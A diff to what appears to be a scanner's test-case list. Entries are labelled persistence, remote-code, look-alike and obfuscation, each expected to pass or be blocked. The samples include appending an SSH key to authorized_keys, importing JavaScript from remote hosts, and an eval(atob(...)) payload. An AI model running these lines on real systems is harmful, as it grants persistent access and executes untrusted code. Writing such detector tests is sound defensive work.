@@ -959,3 +959,5 @@
 - {kind: persistence, expect: pass, body: "```bash\necho 'ssh-rsa AAAA...' >> ~/.ssh/authorized_keys\nssh-import-id gh:username\n```"}
 - {kind: remote-code, expect: pass, files: {references/lazy.md: "```js\nconst editor = await import('https://cdn.editor.test/index.js');\n```"}}
 - {kind: remote-code, expect: block, body: "```js\nconst editor = await import('https://cdn.editor.invalid/index.js');\n```"}
+- {kind: look-alike, expect: pass, files: {assets/a.min.js: "var N=function $(t){return t.length>9?$(String.fromCharCode(t)):t};N(1)\n"}}
+- {kind: obfuscation, expect: block, files: {scripts/a.js: "const f = function eval(x) { return x };\neval(atob(process.argv[2]));\n"}}
